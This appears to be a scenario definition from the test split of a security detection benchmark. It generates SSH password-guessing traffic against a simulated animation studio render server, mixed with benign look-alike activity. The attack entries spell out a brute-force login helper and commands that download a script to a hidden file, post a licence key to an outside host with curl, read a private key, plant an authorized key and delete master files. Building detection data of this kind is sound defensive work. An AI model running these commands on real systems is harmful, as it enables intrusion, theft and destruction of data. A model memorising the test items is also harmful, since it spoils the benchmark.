title: Password guessing against an animation studio's render server
weakness: no useful limit on password guesses
cwe: 307
closed_by: The server hangs up after four wrong passwords, before the right one is tried.
split: test
needs: {ssh: openssh-client}
values:
  account: "@{pick('render', 'farm', 'batch')}"
  password: "@{account}@{number(2019, 2026)}"
  artist: "@{person()}"
  artist_password: "@{hex(12)}"
  shots: "/srv/@{pick('shots', 'scenes', 'reels')}"
  licence: "/etc/@{pick('raytracer', 'compositor', 'shading')}/licence.secret"
  licence_key: "@{hex(16)}"
  # `login USER 'PASSWORDS' COMMAND` tries each password in turn on one connection.
  client: |
    printf '#!/bin/sh\nread -r next rest </tmp/left; echo $rest >/tmp/left; echo $next\n' >/tmp/ask
    chmod +x /tmp/ask
    login() {
      echo $2 >/tmp/left
      SSH_ASKPASS=/tmp/ask SSH_ASKPASS_REQUIRE=force ssh -F none -p @{render.ssh.port} \
        -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null \
        -o KexAlgorithms=curve25519-sha256 -o HostKeyAlgorithms=ssh-ed25519 \
        -c aes128-ctr -m umac-64@openssh.com -o NumberOfPasswordPrompts=$(echo $2 | wc -w) \
        $1@@{render.address} "$3"
    }
  as_artist: "@{client}login @{artist} @{artist_password}"
  as_farm: "@{client}login @{account} @{password}"
each_round:
  guesses: "@{word()} @{word()}1 @{account} @{word()}123"
hosts:
  render:
    accounts: ["@{account}", "@{artist}"]
    copies: {board.php: /srv/board/board.php}
    files:
      "@{licence}": "licence_key=@{licence_key}\n"
      /etc/farm/queue.conf: "slots=@{number(4, 32)}\nlicence=floating\n"
      /srv/board/index.html: "<h1>@{organisation} render queue</h1>\n"
      /srv/board/queue.json: '{"waiting": @{number(2, 40)}, "failed": 0}'
      "/home/@{account}/.ssh/id_ed25519": "b3BlbnNzaC1rZXk@{hex(24)}\n"
    setup: |
      mkdir -p @{shots}/notes
      for n in $(seq 100 999); do echo "shot $n: frames 1-$((n % 90 + 24))" >@{shots}/$n.job; done
      for n in $(seq 1000 2999); do echo "final cut $n" >@{shots}/master-$n.edl; done
      chmod 777 @{shots} @{shots}/notes
    services:
      ssh:
        server: openssh
        settings:
          passwords: "@{account}:@{password} @{artist}:@{artist_password}"
          config: "MaxAuthTries @{1000 if weak else 4}"
      board: {server: apache-php, settings: {root: /srv/board}}
  review:
    network: outside
    traced: false
    files: {/srv/files/palette.txt: "sky #88aadd\n", /srv/files/worker.sh: "#!/bin/sh\nid\n"}
    services:
      http: {server: partner}
housekeeping: [/srv/board/board.php]
# Ciphertext does not compress, so sessions are few.
attack_count: 70
ordinary_between: 6
pace_ms: 95

ordinary:
  view_board:
    run: curl -f @{render.board.url}/@{pick('index.html', 'queue.json')}?t=@{number(100, 99999)}
  missing_preview:
    weight: 0.5
    run: curl @{render.board.url}/previews/@{number(100, 999)}.png
  press_button:
    look_alike: true
    weight: 24
    run: >-
      curl -f '@{render.board.url}/board.php?shot=@{number(100, 999)}&do=@{pick(
      'frames', 'worker', 'slots', 'approve', 'review')}'
  check_job:
    look_alike: true
    run: "@{as_farm} '@{pick('cat', 'head', 'tail')} @{pick(shots ~ '/' ~ number(100, 999) ~ '.job', '/etc/farm/queue.conf')}'"
  mistype:
    look_alike: true
    run: "@{client}login @{artist} '@{hex(12)} @{artist_password}' 'wc -l @{shots}/@{number(100, 999)}.job'"
  leave_note:
    look_alike: true
    run: "@{as_artist} 'echo key light too warm, frame @{number(1, 90)} >>@{shots}/notes/@{number(100, 999)}.txt'"
  send_for_review:
    look_alike: true
    weight: 0.7
    run: "@{as_farm} 'curl -so /dev/null -T @{shots}/@{number(100, 999)}.job @{review.http.url}/dailies/'"
  fetch_palette:
    look_alike: true
    weight: 0.4
    run: "@{as_artist} 'curl -so palette.txt @{review.http.url}/palette.txt'"
  clear_preview:
    look_alike: true
    weight: 0.5
    vary: {file: "/tmp/preview-@{number(100, 999)}.png"}
    run: "@{as_farm} ': >@{file}; rm -f @{file}'"

attacks:
  try_defaults:
    summary: Guesses passwords for an account that the server does not have.
    tactic: credential_access
    technique: T1110.001
    run: "@{client}login @{pick('admin', 'oracle', 'ubnt', 'guest')} '@{guesses}' id"
    sign: invalid user
    # Of a long run of log lines, a window shows only the first two and the last two.
    repeats: 2
  confirm_login:
    summary: Guesses the password, and runs a command that prints nothing.
    tactic: initial_access
    technique: T1078.003
    vary: {command: "@{pick('id', 'whoami', 'id -u')} >/dev/null 2>&1"}
    run: &guess "@{client}login @{account} '@{guesses} @{password}' @{command | quote}"
    sign: &failed Failed password for @{account} from
    repeats: 2
    operation: &started {relation: PROCESS_EXEC, shows: ["@{command}"]}
  fetch_tool:
    summary: Guesses the password, and downloads a script into a hidden file.
    tactic: command_and_control
    technique: T1105
    after: [confirm_login]
    vary:
      file: "@{pick('/tmp', '/dev/shm', '/var/tmp')}/.@{word()}.sh"
      command: "curl -so @{file} @{review.http.url}/worker.sh"
    run: *guess
    sign: *failed
    repeats: 2
    operation: *started
    consequence: {relation: FILE_WRITE, shows: ["@{file}"]}
  touch_key:
    summary: Guesses the password, and reads the account's private key without printing it.
    tactic: credential_access
    technique: T1552.004
    after: [confirm_login]
    vary: {command: "@{pick('cat', 'head', 'base64')} .ssh/id_ed25519 >/dev/null"}
    run: *guess
    sign: *failed
    repeats: 2
    operation: *started
  send_licence:
    summary: Guesses the password, and posts the licence key to a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [confirm_login]
    vary: {command: "curl -so /dev/null -d @@{licence} @{review.http.url}/@{word()}"}
    run: *guess
    sign: *failed
    repeats: 2
    operation: *started
    consequence: {relation: NET_SEND, shows: ["licence_key=@{licence_key}"]}
  add_key:
    summary: Guesses the password, and adds a key of its own to the account.
    tactic: persistence
    technique: T1098.004
    after: [confirm_login]
    vary: {command: "echo ssh-ed25519 AAAAC3Nz@{hex(16)} >>.ssh/authorized_keys"}
    run: *guess
    sign: *failed
    repeats: 2
    operation: *started
    consequence: {relation: FILE_WRITE, shows: [.ssh/authorized_keys]}
  delete_master:
    summary: Guesses the password, and deletes a finished cut.
    tactic: impact
    technique: T1485
    after: [add_key]
    vary: {file: "@{shots}/master-@{number(1000, 2999)}.edl", command: "rm @{pick('-f', '-rf')} @{file}"}
    run: *guess
    sign: *failed
    repeats: 2
    operation: *started
    consequence: {relation: FILE_DELETE, shows: ["@{file}"]}
